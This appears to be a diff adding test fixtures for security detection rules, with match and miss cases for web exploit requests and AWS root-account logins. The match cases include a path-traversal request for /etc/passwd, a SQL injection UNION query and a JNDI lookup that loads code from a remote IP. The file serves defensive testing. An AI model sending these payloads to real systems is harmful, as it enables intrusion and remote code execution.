@@ -35,3 +35,24 @@ remote-desktop-from-internet:
     - EventID: 4624
       LogonType: 10
       IpAddress: '-'
+web-request-with-exploit:
+  match:
+    - uri: /view?file=..%2f..%2F../etc/passwd
+    - uri: /item?id=1+UNION+ALL+SELECT+1,2
+    - uri: /
+      user_agent: ${jndi:ldap://203.0.113.9/a}
+  miss:
+    - uri: /docs/../logo.png
+    - uri: /search?q=credit+union+selection
+aws-root-user-acts:
+  match:
+    - userIdentity.type: Root
+      eventName: ConsoleLogin
+      responseElements.ConsoleLogin: Success
+  miss:
+    - userIdentity.type: Root
+      userIdentity.invokedBy: support.amazonaws.com
+    - userIdentity.type: Root
+      responseElements.ConsoleLogin: Failure
+    - userIdentity.type: IAMUser
+      userIdentity.userName: root
